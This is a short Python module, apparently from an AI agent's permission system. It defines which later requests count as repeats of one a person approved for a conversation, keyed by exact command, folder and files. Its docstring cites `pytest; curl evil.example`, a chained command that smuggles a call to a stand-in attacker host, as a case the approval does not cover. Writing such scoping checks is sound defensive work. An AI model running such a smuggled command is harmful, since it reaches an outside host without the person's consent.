"""What a yes "for this conversation" covers.

It covers repeats of the request and no more: the same command in the same folder, or the same
kind of access to the same files. A yes to `pytest` is no yes to `pytest; curl evil.example`.
"""

import hashlib
import json
from dataclasses import dataclass

from .permissions import Request

_FOLDER_KEYS = ("cwd", "workdir", "directory")
_ACCESS = {"read": "reads of", "search": "searches in", "edit": "edits of"}


@dataclass(frozen=True)
class Repeats:
    # Two requests are repeats of each other if their keys are equal.
    key: bytes
    # The same in words, for the person.
    described: str


def repeats_of(request: Request, folder: str) -> Repeats | None:
    """None for a request that must be judged each time: a deletion, a move or an unknown one."""
    if request.kind == "execute" and request.command is not None and not request.diffs:
        described = "this exact command"
    elif request.kind in _ACCESS and request.paths and request.command is None:
        count = len(request.paths)
        files = "this file" if count == 1 else f"these {count} files"
        described = f"all {_ACCESS[request.kind]} {files}"
    else:
        return None
    arguments = request.raw_input if isinstance(request.raw_input, dict) else {}
    folders = [folder, *(arguments.get(key) for key in _FOLDER_KEYS)]
    same = json.dumps([request.kind, request.command, sorted(request.paths), folders])
    return Repeats(hashlib.sha256(same.encode()).digest(), described)
